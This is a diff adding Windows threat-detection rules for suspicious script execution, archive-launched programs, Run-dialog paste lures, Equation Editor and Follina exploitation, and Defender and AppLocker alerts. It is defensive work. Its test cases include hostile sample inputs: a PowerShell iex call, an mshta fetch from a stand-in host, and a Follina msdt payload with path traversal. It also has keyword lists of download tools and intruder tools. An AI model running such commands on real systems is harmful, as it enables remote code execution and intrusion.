@@ -1,0 +1,278 @@
+title: Script run from a download or temporary folder
+id: 73cfdbc6-174f-45d8-ad0f-2475467b4dfc
+description: Windows Script Host ran a file from a place where mail, browsers and archives leave things.
+author: Lymer
+tags: [attack.execution, attack.t1059.005, attack.t1204.002]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: ['\wscript.exe', '\cscript.exe']
+    - OriginalFileName: ['wscript.exe', 'cscript.exe']
+  place:
+    CommandLine|contains:
+      - '\Users\Public\'
+      - '\AppData\Local\Temp\'
+      - '\Windows\Temp\'
+      - '\Downloads\'
+      - ':\Temp\'
+      - ':\PerfLogs\'
+      - '\AppData\Roaming\'
+  type:
+    CommandLine|contains: ['.vbs', '.vbe', '.wsf']
+  condition: program and place and type
+falsepositives:
+  - Installers that unpack scripts.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\wscript.exe', CommandLine: 'wscript.exe C:\Users\ana\Downloads\invoice.vbs'}
+  ignore:
+    - {Image: 'C:\Windows\System32\cscript.exe', CommandLine: 'cscript.exe C:\Windows\System32\slmgr.vbs /dlv'}
+---
+title: JScript file run by Windows Script Host
+id: 013e0280-88a3-4b5f-a5b9-b222ddb6bc09
+description: Honest JScript outside a browser is rare, and it is a favourite of malware loaders.
+author: Lymer
+tags: [attack.execution, attack.t1059.007]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: ['\wscript.exe', '\cscript.exe']
+    - OriginalFileName: ['wscript.exe', 'cscript.exe']
+  selection:
+    - CommandLine|contains: ['.js ', '.js"', '.jse', '/e:jscript']
+    - CommandLine|endswith: '.js'
+  filter_installed:
+    CommandLine|contains: ':\Program Files'
+  condition: program and selection and not filter_installed
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\wscript.exe', CommandLine: 'wscript.exe C:\Users\ana\AppData\Local\Temp\order.js'}
+  ignore:
+    - {Image: 'C:\Windows\System32\cscript.exe', CommandLine: 'cscript.exe "C:\Program Files\Example\setup.js"'}
+---
+title: Script host started a shell
+id: 7eafe438-6483-4754-96fd-5480bcb22f8c
+description: >-
+  A VBScript, JScript or HTML application handed over to PowerShell or a proxy binary, as loaders do for their next
+  stage.
+author: Lymer
+tags: [attack.execution, attack.t1059.005]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - ParentImage|endswith: ['\wscript.exe', '\cscript.exe', '\mshta.exe']
+      Image|endswith:
+        - '\powershell.exe'
+        - '\pwsh.exe'
+        - '\rundll32.exe'
+        - '\regsvr32.exe'
+        - '\certutil.exe'
+        - '\bitsadmin.exe'
+        - '\curl.exe'
+        - '\mshta.exe'
+    - ParentImage|endswith: '\mshta.exe'
+      Image|endswith: '\cmd.exe'
+  condition: selection
+falsepositives:
+  - Logon scripts.
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell -c iex $env:a'
+      ParentImage: 'C:\Windows\System32\wscript.exe'
+  ignore:
+    - Image: 'C:\Windows\System32\net.exe'
+      CommandLine: 'net use H: \\files-01\home'
+      ParentImage: 'C:\Windows\System32\wscript.exe'
+---
+title: Batch file run from a download or public folder
+id: 2aaf3023-20fc-401d-9fab-a728f1048466
+description: The command shell ran a script from a folder where intruders and lures put their files.
+author: Lymer
+tags: [attack.execution, attack.t1059.003]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\cmd.exe'
+    - OriginalFileName: 'cmd.exe'
+  place:
+    CommandLine|contains: ['\Users\Public\', '\Downloads\', '\Windows\Temp\', ':\Temp\', ':\PerfLogs\']
+  type:
+    CommandLine|contains: ['.bat', '.cmd']
+  condition: program and place and type
+falsepositives:
+  - Installers and users' own scripts.
+level: low
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c C:\Users\Public\run.bat'}
+  ignore:
+    - {Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c C:\Scripts\backup.bat'}
+---
+title: Program run straight from an archive
+id: 03dd9e1b-08e9-4808-89e9-9944445caea5
+description: A user opened executable content inside an archive, which is how lures get past mail filters.
+author: Lymer
+tags: [attack.execution, attack.t1204.002]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|contains: ['\Temp\Temp?_*.zip\', '\Temp\\*.zip.???\', '\Temp\Rar$', '\Temp\7zO']
+    - Image|endswith: ['\wscript.exe', '\cscript.exe', '\mshta.exe']
+      CommandLine|contains: ['.zip\', '\Temp\Rar$', '\Temp\7zO']
+  condition: selection
+falsepositives:
+  - Installers that come zipped.
+level: low
+cases:
+  match:
+    - Image: 'C:\Users\ana\AppData\Local\Temp\Temp1_scan.zip\scan.exe'
+      CommandLine: 'C:\Users\ana\AppData\Local\Temp\Temp1_scan.zip\scan.exe'
+  ignore:
+    - Image: 'C:\Users\ana\AppData\Local\Programs\Editor\editor.exe'
+      CommandLine: 'C:\Users\ana\AppData\Local\Programs\Editor\editor.exe'
+---
+title: Command pasted into the Run dialog fetches code
+id: 3a44ec3b-cd35-4a50-a79e-b11e07366550
+description: >-
+  The Run dialog's history holds an interpreter with a web address, the mark of a page that tricks users into pasting
+  a command.
+author: Lymer
+tags: [attack.execution, attack.t1204.004]
+logsource: {product: windows, category: registry_set}
+detection:
+  history:
+    TargetObject|contains: '\Explorer\RunMRU\'
+    Details|contains: ['powershell', 'mshta', 'curl', 'msiexec', 'cmd ']
+  remote:
+    Details|contains: ['http', 'iex', ' -enc']
+  condition: history and remote
+level: high
+cases:
+  match:
+    - TargetObject: 'HKU\S-1-5-21-1-2-3-1104\Software\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a'
+      Details: 'mshta https://check.example/v\1'
+  ignore:
+    - TargetObject: 'HKU\S-1-5-21-1-2-3-1104\Software\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a'
+      Details: 'powershell\1'
+---
+title: Equation Editor started a program
+id: ad8af2a8-af29-4d59-be0a-0bdf789f5595
+description: The old Equation Editor never starts programs unless a document has exploited it.
+author: Lymer
+tags: [attack.execution, attack.t1203]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    ParentImage|endswith: '\EQNEDT32.EXE'
+  filter_crash:
+    Image: ['C:\Windows\SysWOW64\WerFault.exe', 'C:\Windows\System32\WerFault.exe']
+  condition: selection and not filter_crash
+level: critical
+cases:
+  match:
+    - Image: 'C:\Windows\System32\cmd.exe'
+      CommandLine: 'cmd /c a.bat'
+      ParentImage: 'C:\Program Files\Common Files\Microsoft Shared\EQUATION\EQNEDT32.EXE'
+  ignore:
+    - Image: 'C:\Windows\System32\WerFault.exe'
+      CommandLine: 'WerFault.exe -u -p 4120'
+      ParentImage: 'C:\Program Files\Common Files\Microsoft Shared\EQUATION\EQNEDT32.EXE'
+---
+title: Support diagnostic tool given a command to run
+id: 74f54fa2-40be-4d08-9ad1-6bec3596f25e
+description: >-
+  A troubleshooter's file parameter held a path traversal or a PowerShell expression, as in the Follina exploit.
+author: Lymer
+tags: [attack.execution, attack.t1203, attack.t1218]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    CommandLine|contains: 'IT_BrowseForFile'
+  payload:
+    CommandLine|contains: ['$(', '../../', '..\..\']
+  condition: selection and payload
+level: high
+cases:
+  match:
+    - Image: 'C:\Windows\System32\msdt.exe'
+      CommandLine: 'msdt.exe ms-msdt:/id PCWDiagnostic /param "IT_BrowseForFile=$(calc)/../../a.exe"'
+  ignore:
+    - {Image: 'C:\Windows\System32\msdt.exe', CommandLine: 'msdt.exe /id NetworkDiagnosticsWeb'}
+---
+title: Defender detected malware
+id: ee3173eb-4800-471f-8c1c-65f082056e15
+description: Antivirus found something on this host. Whether or not it was stopped, someone or something put it there.
+author: Lymer
+tags: [attack.execution, attack.t1204.002]
+logsource: {product: windows, service: windefend}
+detection:
+  selection:
+    EventID: [1116, 1006, 1015]
+  filter_unwanted:
+    ThreatName|startswith: ['PUA:', 'Adware:', 'Virus:DOS/EICAR']
+  condition: selection and not filter_unwanted
+level: medium
+cases:
+  match:
+    - {EventID: 1116, ThreatName: 'Trojan:Win32/Example.A'}
+  ignore:
+    - {EventID: 1116, ThreatName: 'PUA:Win32/Toolbar'}
+---
+title: Defender detected an intruder's tool
+id: 6f2dbde1-31b0-48b5-90ec-cfc7345a04ac
+description: >-
+  Antivirus named a backdoor, a credential thief, ransomware or a remote control framework, which points to a person
+  at work.
+author: Lymer
+tags: [attack.execution, attack.t1204.002]
+logsource: {product: windows, service: windefend}
+detection:
+  selection:
+    EventID: [1116, 1117, 1006]
+    ThreatName|contains:
+      - 'Backdoor:'
+      - 'Ransom:'
+      - 'Mimikatz'
+      - 'Meterpreter'
+      - 'CobaltStrike'
+      - 'Lsass'
+      - 'PowerSploit'
+      - 'Rubeus'
+      - 'Sliver'
+      - 'Empire'
+      - 'Impacket'
+      - 'Webshell'
+      - 'Chopper'
+  condition: selection
+falsepositives:
+  - Security tests.
+level: high
+cases:
+  match:
+    - {EventID: 1116, ThreatName: 'HackTool:Win64/Mimikatz.A'}
+  ignore:
+    - {EventID: 1116, ThreatName: 'HackTool:Win32/Keygen'}
+---
+title: Application control blocked a program or script
+id: 948d5fe9-9ce1-40c3-9233-72dc88697df3
+description: Something in a user-writable folder tried to run against policy.
+author: Lymer
+tags: [attack.execution, attack.t1204.002]
+logsource: {product: windows, service: applocker}
+detection:
+  selection:
+    EventID: [8004, 8007]
+    FilePath|contains: ['\USERS\', '\TEMP\', '\PROGRAMDATA\']
+  filter_probe:
+    FilePath|contains: '\__PSSCRIPTPOLICYTEST_'
+  condition: selection and not filter_probe
+level: low
+cases:
+  match:
+    - {EventID: 8004, FilePath: '%OSDRIVE%\USERS\ANA\DOWNLOADS\A.EXE'}
+  ignore:
+    - {EventID: 8002, FilePath: '%OSDRIVE%\USERS\ANA\DOWNLOADS\A.EXE'}
